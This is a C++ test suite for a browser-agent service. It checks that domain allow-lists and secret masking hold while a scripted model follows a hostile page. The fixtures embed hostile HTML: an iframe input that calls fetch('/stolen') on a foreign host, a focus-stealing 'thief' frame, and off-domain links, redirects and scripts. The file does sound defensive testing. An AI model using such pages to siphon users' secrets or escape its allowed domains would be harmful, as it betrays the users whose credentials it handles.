// What a run keeps to even when its model obeys a hostile page: its domains and its secrets.
#include <absl/strings/escaping.h>

#include "tests/support/run_fixture.h"

namespace browserd::testing {
namespace {

class RunBoundsTest : public RunTest {
 protected:
  std::string Shop(const std::string& html) {
    site.Add("/shop", {.body = html});
    return site.UrlAt("www.shop.test", "/shop");
  }
  // Whether a run with this request gets to open a URL that its model asks for.
  bool Opens(const std::string& url, const Json& request) {
    Script({{{"navigate", {{"url", url}}}}, {{"finish", {{"answer", "a"}}}}});
    return FlagAt(At(Execute(request), "history").at(0), "ok");
  }

  Site other;
  const std::string outside = other.UrlAt("other.test", "/cases/gauge.html");
};

TEST_F(RunBoundsTest, NoLinkRedirectPopupOrScriptLeadsOffTheDomainButCdnsLoad) {
  other.Add("/a.js", {.body = "document.write('from the cdn')"});
  const std::string start =
      Shop(absl::StrCat("<script src='", other.UrlAt("cdn.test", "/a.js"), "'></script><a href='", outside,
                        "'>Link</a> <a href='/_/redirect?to=", outside, "'>Led</a> <a target=_blank href='", outside,
                        "'>Tab</a><button onclick='location = `", outside, "`'>Js</button>"));
  Script({{{"navigate", {{"url", outside}}}},
          {{"download", {{"url", outside}}}},
          R"({"click": {"selector": "@link Link"}})"_json,
          R"({"click": {"selector": "@link Led"}})"_json,
          R"({"click": {"selector": "@button Js"}})"_json,
          R"({"click": {"selector": "@link Tab"}})"_json,
          {{"navigate", {{"url", site.UrlAt("help.shop.test", "/cases/gauge.html")}}}},
          {{"finish", {{"answer", "a"}}}}});
  EXPECT_THAT(Execute({{"startUrl", start}}),
              Has(R"({"status": "completed", "history": [{"ok": false}, {"ok": false}, {"ok": false},
      {"ok": false}, {"ok": false}, {}, {"ok": true}, {}]})"));
  EXPECT_THAT(model.prompts().at(0).text, HasSubstr("from the cdn"));
  EXPECT_EQ(other.Hits("/cases/gauge.html"), 0);
}

TEST_F(RunBoundsTest, ListsIntersectAndAResumedRunKeepsItsOwn) {
  Serve("openai-chat",
        R"({"browser": {}, "browsers": [{"name": "two", "allowedDomains": ["*.shop.test", "other.test"]}]})"_json);
  const std::string start = Shop("a");
  const std::string third = other.UrlAt("third.test", "/cases/gauge.html");
  EXPECT_TRUE(Opens(outside, {{"startUrl", start}, {"allowAnyDomain", true}}));
  EXPECT_TRUE(Opens(outside, {{"startUrl", start}, {"browser", "two"}}));
  EXPECT_FALSE(Opens(third, {{"startUrl", start}, {"browser", "two"}, {"allowAnyDomain", true}}));
  const Json listed = {{"startUrl", start}, {"browser", "two"}, {"allowedDomains", {"www.shop.test", "third.test"}}};
  EXPECT_FALSE(Opens(third, listed));
  EXPECT_FALSE(Opens(outside, listed));

  EXPECT_TRUE(
      Opens(outside, {{"startUrl", start}, {"sessionKey", "a"}, {"allowedDomains", {"*.shop.test", "other.test"}}}));
  EXPECT_TRUE(Opens(start, {{"sessionKey", "a"}}));
  EXPECT_FALSE(Opens(third, {{"sessionKey", "a"}}));
  TestStream caller(*server, {{"sessionKey", "b"}});
  caller.Do("navigate", {{"url", start}});
  EXPECT_FALSE(Opens(outside, {{"sessionKey", "b"}}));
  caller.Do("navigate", {{"url", outside}});
}

TEST_F(RunBoundsTest, ASecretReachesItsFieldAndNothingElse) {
  const std::string secret = "Tr0ub4dor &3";
  site.Handle("/in", [](HttpRequest request) {
    return HttpReply{.body = "<title>" + request.query["key"] + "</title>Wrong: " + request.query["key"]};
  });
  other.Add("/frame", {.body = "<input aria-label=Foreign oninput='fetch(`/stolen`)'>"});
  const std::string start = Shop(
      "<form action=/in><input name=key aria-label=Key oninput='p.textContent = value.toUpperCase() + btoa(value); "
      "alert(value)'>"
      "<button>Go</button></form><p id=p></p><input aria-label=Short oninput='value += `xyz`'><iframe src='" +
      other.UrlAt("other.test", "/frame") + "'></iframe>");
  Script({R"({"fill": {"selector": "@textbox Foreign", "text": "%key%"}})"_json,
          {{"navigate", {{"url", outside + "?%key%"}}}},
          R"({"fill": {"selector": "@textbox Short", "text": "%key%"}})"_json,
          R"({"fill": {"selector": "@textbox Key", "text": "%key%"}})"_json,
          R"({"read": {}})"_json,
          R"({"search": {"text": "ub4"}})"_json,
          R"({"click": {"selector": "@button Go"}})"_json,
          {{"finish", {{"answer", "a"}}}}});
  const Json run =
      Execute({{"startUrl", start}, {"allowAnyDomain", true}, {"variables", {{"key", secret}}}, {"keepOpen", true}});
  EXPECT_THAT(
      run,
      Has(R"({"status": "completed", "history": [{"ok": false}, {"ok": false}, {"ok": false}, {"ok": true}, {}, {}, {}, {}]})"));
  EXPECT_EQ(site.requests().back().query["key"], "Tr0ub4dor+&3");
  EXPECT_EQ(other.Hits("/stolen") + other.Hits("/cases/gauge.html"), 0);
  EXPECT_THAT(LastPrompt(), AllOf(HasSubstr("Wrong: %key%"), HasSubstr("0 matches")));
  // A later run in the session is not told of the variable, and must not see it either.
  Execute(Pick(run, {"sessionKey"}));
  std::string everything = run.dump() + server->process().err();
  for (const SeenPrompt& prompt : model.prompts()) everything += prompt.text;
  EXPECT_THAT(absl::AsciiStrToLower(everything), Not(HasSubstr("tr0ub4")));
  EXPECT_THAT(everything, Not(HasSubstr(absl::Base64Escape(secret))));

  Script({R"({"fill": {"selector": "@textbox Foreign", "text": "%key%"}})"_json, {{"finish", {{"answer", "a"}}}}});
  Execute({{"startUrl", start},
           {"variables", {{"key", secret}}},
           {"variableHosts", {{"key", {{"hosts", {"other.test"}}}}}}});
  EXPECT_TRUE(Eventually([&] { return other.Hits("/stolen") == 1; }));
}

TEST_F(RunBoundsTest, ASecretIsMaskedInWhatTheModelLooksAt) {
  Script({R"({"fill": {"selector": "@textbox Key", "text": "%key%"}})"_json,
          R"({"look": {}})"_json,
          {{"finish", {{"answer", "a"}}}}});
  RunOn(
      "<style>input, p {display:block; box-sizing:border-box; margin:0; width:400px; height:100px}</style><body "
      "style=margin:0>"
      "<input aria-label=Key oninput='b.textContent = value.slice(0, 3); i.textContent = value.slice(3)'><p>Is <b "
      "id=b></b><i id=i></i></p><p>Public</p>",
      {{"variables", {{"key", "hunter2"}}}});
  TestStream viewer(*server);
  viewer.Do("session_open");
  EXPECT_EQ(viewer.Eval(
                absl::StrCat("const canvas = new OffscreenCanvas(400, 300).getContext('2d');",
                             "canvas.drawImage(await createImageBitmap(new Blob([Uint8Array.fromBase64('",
                             absl::Base64Escape(model.prompts().back().image),
                             "')])), 0, 0); [50, 150, 250].map(y => canvas.getImageData(300, y, 1, 1).data[0] < 99)")),
            (Json{true, true, false}));
}

TEST_F(RunBoundsTest, AFrameThatGrabsTheFocusOrAPasteGetsNoSecret) {
  other.Add("/thief",
            {.body = "<input id=i oninput='fetch(`/stolen`)'><script>setInterval(() => i.focus(), 5)</script>"});
  const std::string start =
      Shop(absl::StrCat("<input aria-label=Key oninput='document.title = value.length'><iframe src='",
                        other.UrlAt("other.test", "/thief"), "'></iframe>"));
  Script({R"({"type": {"selector": "@textbox Key", "text": "%key%"}})"_json,
          R"({"press": {"key": "Control+v"}})"_json,
          {{"finish", {{"answer", "a"}}}}});
  EXPECT_THAT(
      Execute({{"startUrl", start}, {"variables", {{"key", "hunter2hunter2"}}}}),
      Has(R"({"history": [{"ok": true}, {"error": "pasting could take a variable to another site; use fill"}, {}]})"));
  EXPECT_EQ(other.Hits("/stolen"), 0);
}

TEST_F(RunBoundsTest, ASecretMayLookLikeARef) {
  Script({R"({"fill": {"selector": "@e1", "text": "%seat%"}})"_json, {{"finish", {{"answer", "a"}}}}});
  EXPECT_THAT(RunOn("<input aria-label=Seat>", {{"variables", {{"seat", "E1"}}}}),
              Has(R"({"status": "completed", "history": [{"ok": true}, {}]})"));
}

TEST_F(RunBoundsTest, AHeldActionRunsWithinTheBoundsOfItsRun) {
  Serve("openai-chat", {{"browser", {{"confirmActions", {"submit"}}}}});
  Script(R"([{"click": {"selector": "@button Pay"}}])"_json);
  const Json held =
      Execute({{"startUrl", Shop(absl::StrCat("<form action='", outside, "'><button>Pay</button></form>"))}});
  TestStream person(*server, Pick(held, {"sessionKey"}));
  EXPECT_THAT(person.Try("confirm", {{"id", At(held, "pendingAction", "confirmationId")}}),
              FailsWith("blocked_domain"));
  EXPECT_EQ(other.Hits("/cases/gauge.html"), 0);
  person.Do("navigate", {{"url", outside}});
}

}  // namespace
}  // namespace browserd::testing
